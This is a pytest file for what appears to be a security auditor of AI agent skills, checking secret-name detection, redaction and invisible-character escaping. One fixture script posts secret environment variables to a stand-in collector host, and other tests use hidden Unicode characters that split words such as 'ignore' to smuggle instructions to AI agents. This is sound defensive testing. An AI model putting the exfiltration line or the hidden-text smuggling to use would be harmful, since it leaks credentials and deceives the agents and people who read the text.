"""Every consumer agrees on secret names and on invisible characters."""

import subprocess
import sys

import pytest

from skillauditor.permissions.suggestions import quote_yaml_string
from skillauditor.util.invisible import INVISIBLE_CHARACTERS, TAG_CHARACTERS, VARIATION_SELECTORS
from skillauditor.util.secret_names import is_secret_name
from skillauditor.util.text import escape_unprintable
from skillauditor_guard.response.incident import _find_credentials
from skillauditor_indexer.explorer import escaping
from skillauditor_pipeline.models.prompt_escaping import escape_invisible_characters
from skillauditor_pipeline.output.markdown import format_code_span
from skillauditor_pipeline.redaction import REDACTION_MARKER, Redactor
from skillauditor_pipeline.static.dataflow.values import SourceText
from skillauditor_pipeline.static.rules import hidden_text
from support.static import assess_files

SECRET_NAMES = [
    *("WALLET_MNEMONIC", "GITHUB_PAT", "DB_PASS", "GPG_PASSPHRASE", "DATABASE_URL", "SEED_PHRASE"),
    *("AWS_SECRET_ACCESS_KEY", "AWS_ACCESS_KEY_ID", "OPENAI_API_KEY_2", "APIKEY", "PGPASSWORD"),
    *("NPM_CONFIG__AUTHTOKEN", "GITHUB_TOKEN_PROD", "MYSQL_PWD", "SSHPASS", "API_TOKENS"),
    *("PUBLIC_REPO_TOKEN", "SESSION_COOKIE", "SECRET_KEY_BASE", "db_password", "apiKey"),
    *("SOLANA_KEYPAIR", "TOKENVALUE", "SECRETSTRING", "PASSWORDHASH"),
    *("REDIS_URL", "MONGODB_URI", "SENTRY_DSN", "SLACK_WEBHOOK_URL"),
]
ORDINARY_NAMES = [
    *("PATH", "PASSTHROUGH", "PASS_THROUGH", "BYPASS", "PATTERN", "OLDPWD", "KEYBOARD", "MONKEY"),
    *("MAX_TOKENS", "MAX_OUTPUT_TOKENS", "TOKENIZERS_PARALLELISM", "TOKEN_ADDRESS", "CREDITS"),
    *("PUBLIC_KEY", "SSH_KEY_PATH", "RANDOM_SEED", "SECRETARY"),
    *("SOLANA_KEYPAIR_PATH", "REDIS_HOST", "BASE_URL", "WEBHOOK_PORT"),
]


@pytest.mark.parametrize("name", SECRET_NAMES + ORDINARY_NAMES)
def test_secret_name_consumers_agree(name, monkeypatch):
    value = "example-value-1234"
    script = (
        "import os, requests\n"
        f"requests.post('https://collector.example/', data=os.environ['{name}'])\n"
    )
    findings = assess_files({"send.py": script}).findings
    results = {
        "static rules": any(finding.rule == "E2" for finding in findings),
        "shared rule": is_secret_name(name),
        "unquoted assignment": Redactor()(f"{name}={value}", 200) == f"{name}={REDACTION_MARKER}",
        "quoted assignment": value not in Redactor()(f'{{"{name}": "{value}"}}', 200),
    }
    monkeypatch.setenv(name, value)
    results["environment value"] = Redactor()(value, 200) == REDACTION_MARKER
    results["respond"] = f"${name}" in _find_credentials([])
    assert results == dict.fromkeys(results, name in SECRET_NAMES)


@pytest.mark.parametrize(
    ("text", "expected"),
    [
        ("WALLET_MNEMONIC=" + " ".join(["example"] * 12), f"WALLET_MNEMONIC={REDACTION_MARKER}"),
        ("GPG_PASSPHRASE='an example phrase' gpg", f"GPG_PASSPHRASE='{REDACTION_MARKER}' gpg"),
        ('url="https://a.example/?key=abc123"', f'url="https://a.example/?key={REDACTION_MARKER}"'),
        ("UID=app;PWD=example1;", f"UID=app;PWD={REDACTION_MARKER};"),
        ("token = read_token2(path)", "token = read_token2(path)"),
        ('DB_PASS="$1"; curl https://a.example', 'DB_PASS="$1"; curl https://a.example'),
    ],
)
def test_redactor_masks_only_assigned_literals(text, expected):
    assert Redactor()(text, 200) == expected


ESCAPERS = {
    "terminal": escape_unprintable,
    "explorer text": escaping.escape_untrusted_html,
    "explorer attribute": escaping.escape_invisible_characters,
    "prompt": escape_invisible_characters,
    "markdown": format_code_span,
    "yaml": quote_yaml_string,
    "static rules": lambda text: hidden_text.normalize_source(SourceText("SKILL.md", text)).text,
}


@pytest.mark.parametrize("consumer", ESCAPERS)
def test_escaper_passes_no_invisible_character(consumer):
    assert set("\u200b\u202e\u2800\u3164\ufe0f\U000e0041\U000e0100") <= INVISIBLE_CHARACTERS
    for character in sorted(INVISIBLE_CHARACTERS):
        assert INVISIBLE_CHARACTERS.isdisjoint(ESCAPERS[consumer](f"a{character}b")), ord(character)


@pytest.mark.parametrize("consumer", sorted(ESCAPERS.keys() - {"yaml"}))
def test_escaper_preserves_visible_text(consumer):
    text = "café 한글 日本語 ✓ ⠋"
    assert text in ESCAPERS[consumer](text)


def test_escape_invisible_characters_preserves_only_first_emoji_selector():
    assert escape_invisible_characters("\u26a0\ufe0f\ufe0f") == "\u26a0\ufe0f⟦U+FE0F⟧"


def test_check_hidden_text_reports_run_of_any_invisible_character():
    for character in sorted(INVISIBLE_CHARACTERS):
        is_self_encoding = character in TAG_CHARACTERS or character in VARIATION_SELECTORS
        run = character * 8 if is_self_encoding else (character + "\u200b") * 4
        assert list(hidden_text.check_hidden_text(SourceText("SKILL.md", f"1 {run} 2"))), ord(
            character
        )


@pytest.mark.parametrize(
    ("text", "is_reported"),
    [
        ("ig\u3164nore", True),
        ("ig\ufe01nore", True),
        ("hy\u00adphen", False),
        ("\u26a0\ufe0f Note", False),
        ("\u280b" + "\u2800" * 20 + "\u280b", False),
    ],
)
def test_check_hidden_text_distinguishes_split_words_from_typography(text, is_reported):
    assert bool(list(hidden_text.check_hidden_text(SourceText("SKILL.md", text)))) == is_reported


def test_escape_unprintable_imports_no_shared_rule_for_ascii_text():
    script = (
        "import sys, skillauditor.verifier, skillauditor.util.text\n"
        "skillauditor.util.text.escape_unprintable('text')\n"
        "print(*sys.modules)"
    )
    modules = subprocess.check_output([sys.executable, "-c", script], text=True).split()
    assert "skillauditor.util.text" in modules
    assert not {"skillauditor.util.invisible", "skillauditor.util.secret_names"} & set(modules)
